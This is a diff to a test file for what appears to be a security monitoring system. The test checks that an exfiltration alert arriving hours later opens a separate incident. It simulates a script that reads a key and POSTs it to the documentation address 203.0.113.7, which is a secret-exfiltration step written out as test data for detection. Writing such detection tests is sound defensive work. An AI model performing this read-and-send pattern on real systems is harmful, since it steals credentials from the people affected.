@@ -144,9 +144,12 @@ def test_an_alert_hours_later_opens_another_incident(box):
     box.wait(2 * 3600_000)
     box.call("python3 a.py").read(KEY).connect("203.0.113.7", 80).send(POST)
     verdict = judge(box)
-    members = [{info.uid for info in incident.finding_info_list} for incident in verdict.incidents.values()]
+    members = [
+        [info.uid for info in incident.finding_info_list if info.analytic.uid == EXFILTRATION]
+        for incident in verdict.incidents.values()
+    ]
+    assert members == [[finding.metadata.uid] for finding in verdict.found(EXFILTRATION)]
     assert len(members) == 2
-    assert members[0].isdisjoint(members[1])
 
 
 def test_a_flood_of_destinations_folds_and_widens_the_block():
